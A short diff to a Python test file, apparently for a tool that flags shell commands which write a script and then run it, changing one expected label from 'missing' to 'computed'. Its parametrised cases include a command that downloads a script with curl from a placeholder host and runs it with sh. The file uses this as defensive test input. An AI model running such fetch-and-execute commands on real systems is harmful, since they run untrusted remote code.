@@ -173,7 +173,7 @@ def test_an_approved_step_has_its_gaps(footprint):
         (f'curl -o "{ROOT}/x.sh" https://a.example; sh "{ROOT}/x.sh"', ["computed"]),
         (f'chmod +x "{ROOT}/x.sh"; sh "{ROOT}/x.sh"', []),
         (f'[ -f "{ROOT}/y.sh" ] && sh "{ROOT}/y.sh"', []),
-        (f'cp a "{ROOT}/y.sh"; [ -f "{ROOT}/y.sh" ] && sh "{ROOT}/y.sh"', ["missing"]),
+        (f'cp a "{ROOT}/y.sh"; [ -f "{ROOT}/y.sh" ] && sh "{ROOT}/y.sh"', ["computed"]),
     ],
 )
 def test_code_that_the_plugin_writes_is_not_the_code_that_it_ships(footprint, command, gaps):
